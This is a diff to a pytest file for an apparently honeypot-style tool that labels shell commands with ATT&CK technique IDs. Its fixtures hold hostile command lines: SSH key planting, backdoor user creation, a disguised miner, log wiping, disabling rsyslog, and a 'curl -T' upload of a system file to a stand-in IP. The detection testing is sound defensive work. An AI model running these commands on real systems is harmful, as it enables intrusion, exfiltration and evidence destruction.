@@ -3,7 +3,9 @@
 import pytest
 
 from shellgames import events
-from shellgames.settings import OperatorError
+from shellgames.analysis.index import updating
+from shellgames.errors import OperatorError
+from shellgames.session import effects
 from tests.support.catch import json_lines, listed, run, write_visit
 from tests.support.shell import open_shell
 
@@ -53,7 +55,19 @@ LINES = {
     "echo true > /tmp/r; chmod +x /tmp/r; /tmp/r\nrm /tmp/r": "T1070.004",
     f"{MINER}; /tmp/x {POOL}": "T1204.002 T1496",
     "(sleep 0.01; uname) & wait": "T1082",
+    "mkdir n; echo k > n/authorized_keys; rm -r ~/.ssh; mv n ~/.ssh": "T1098.004",
+    "useradd -m eve; echo /tmp/x >> /root/.profile": "T1136.001 T1546.004",
+    "cd /tmp; echo : > i; sh i; rm i": "T1070.004",
+    "cp /bin/true /tmp/kswapd0; /tmp/kswapd0 -o pool.example:80 -u W": "T1036.005 T1496",
+    "echo x >> /var/log/syslog; : > /var/log/syslog; echo x >> /var/log/syslog": "T1070.002",
+    "curl -T /etc/hostname 203.0.113.9": "T1048",
+    "curl ifconfig.me": "T1016",
+    "systemctl mask rsyslog": "T1562.001",
+    "mkdir ~/.configrc": "T1564.001",
     # Look-alikes
+    "touch ~/.bashrc /etc/crontab; echo x >> /var/log/syslog; history -a": "",
+    "systemctl enable nginx; groupadd web": "",
+    "timeout 0.01 base64 -d < <(sleep 9)": "",
     "echo 'cat /etc/shadow; crontab -e; wget http://203.0.113.9/x; history -c'": "",
     "echo authorized_keys useradd xmrig stratum+tcp://pool.example:3333 > notes": "",
     "false && useradd eve # uname -a": "",
@@ -90,6 +104,18 @@ async def test_a_technique_is_found_however_it_is_disguised_and_not_when_it_is_m
     ] == []
 
 
+async def test_a_program_that_is_still_running_has_not_succeeded(tmp_path, monkeypatch):
+    monkeypatch.setattr(effects, "BACKGROUND_S", 0)
+    shell = await open_shell()
+    await shell.run("base64 -d")
+    await shell.until(lambda: any(each.running for each in shell.logged(events.CommandEffects)))
+    await shell.interrupt()
+    await shell.close()
+    write_visit(tmp_path, "a1", *shell.events)
+    assert listed(tmp_path)[0]["techniques"] == []
+    assert shell.logged(events.CommandEffects)[-1].failed == ["base64 -d"]
+
+
 RULE = """
 [[technique]]
 id = "t1657"
@@ -117,7 +143,7 @@ def test_an_operators_rule_applies_to_what_is_already_indexed(robbed):
 @pytest.mark.parametrize(
     ("old", "new", "cause"),
     [
-        ("read", "reads", "technique 1 reads"),
+        ("read", "reads", "technique 1: .*`reads`"),
         ("$'", "('", "regular expression"),
         ("t1657", "x", "no ATT&CK id"),
     ],
@@ -126,6 +152,16 @@ def test_a_mistake_in_a_rule_is_named(robbed, old, new, cause):
     (robbed / "rules/own.toml").write_text(RULE.replace(old, new))
     with pytest.raises(OperatorError, match=f"own.toml.*{cause}"):
         listed(robbed)
+
+
+def test_a_mistake_in_a_rule_does_not_cost_the_index(robbed, monkeypatch):
+    before = listed(robbed)
+    (robbed / "rules/own.toml").write_text(RULE.replace("$'", "('"))
+    with pytest.raises(OperatorError):
+        listed(robbed)
+    (robbed / "rules/own.toml").unlink()
+    monkeypatch.delattr(updating, "parse_entry")
+    assert listed(robbed) == before
 
 
 def test_techniques_are_a_filter_and_a_navigator_layer(robbed):
